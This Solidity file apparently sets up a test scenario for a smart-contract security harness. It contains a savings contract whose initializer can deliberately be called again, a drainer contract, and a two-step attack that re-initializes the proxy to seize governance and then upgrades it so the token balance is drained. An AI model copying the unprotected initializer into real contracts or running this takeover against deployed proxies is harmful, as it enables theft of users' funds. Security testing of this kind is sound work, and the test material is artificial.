// SPDX-License-Identifier: MIT
pragma solidity 0.8.28;

import {ERC1967Proxy} from "@openzeppelin/contracts/proxy/ERC1967/ERC1967Proxy.sol";
import {IERC20} from "@openzeppelin/contracts/token/ERC20/IERC20.sol";
import {UUPSUpgradeable} from "@openzeppelin/contracts/proxy/utils/UUPSUpgradeable.sol";
import {Call, Dice, Story} from "./Story.sol";

contract Savings is UUPSUpgradeable {
    address public governor;
    IERC20 public token;
    uint256 public total;
    uint256 public limit;
    mapping(address => uint256) public saved;

    // The flaw: it can be called again.
    function initialize(address governor_, IERC20 token_) external {
        (governor, token, limit) = (governor_, token_, 1e30);
    }

    function save(address who, uint256 amount) external {
        token.transferFrom(msg.sender, address(this), amount);
        saved[who] += amount;
        total += amount;
        require(total <= limit);
    }

    function spend(uint256 amount) external {
        saved[msg.sender] -= amount;
        total -= amount;
        token.transfer(msg.sender, amount);
    }

    function setLimit(uint256 limit_) external {
        require(msg.sender == governor);
        limit = limit_;
    }

    function _authorizeUpgrade(address) internal view override {
        require(msg.sender == governor);
    }
}

contract Drainer is Savings {
    function drain() external {
        token.transfer(msg.sender, token.balanceOf(address(this)));
    }
}

contract UpgradeTakeover is Story {
    address[2] private releases = [address(new Savings()), address(new Savings())];
    Savings private savings = Savings(address(new ERC1967Proxy(releases[0], abi.encodeCall(Savings.initialize, (ADMIN, usd)))));
    Drainer private drainer = new Drainer();

    constructor() {
        target = address(savings);
    }

    function act(Dice memory dice, address who, uint256 amount) public view override returns (Call memory) {
        if (savings.saved(who) == 0 || dice.roll(5) < 3) return onBehalf(who, amount);
        return on(abi.encodeCall(savings.spend, (dice.part(savings.saved(who)))));
    }

    function onBehalf(address who, uint256 amount) internal view override returns (Call memory) {
        return on(abi.encodeCall(savings.save, (who, amount)));
    }

    function chore(Dice memory dice, bool isAdmin) public view override returns (Call memory) {
        if (!isAdmin) return onBehalf(somebody(dice), 1e20);
        if (dice.roll(4) > 0) return on(abi.encodeCall(savings.setLimit, (1e30 + dice.roll(1e30))));
        return on(abi.encodeCall(savings.upgradeToAndCall, (releases[dice.roll(2)], "")));
    }

    function attack(uint256 step) public view override returns (Call memory call) {
        if (step == 0) return on(abi.encodeCall(savings.initialize, (THIEF, usd)));
        if (step == 1) return on(abi.encodeCall(savings.upgradeToAndCall, (address(drainer), abi.encodeCall(drainer.drain, ()))));
    }
}
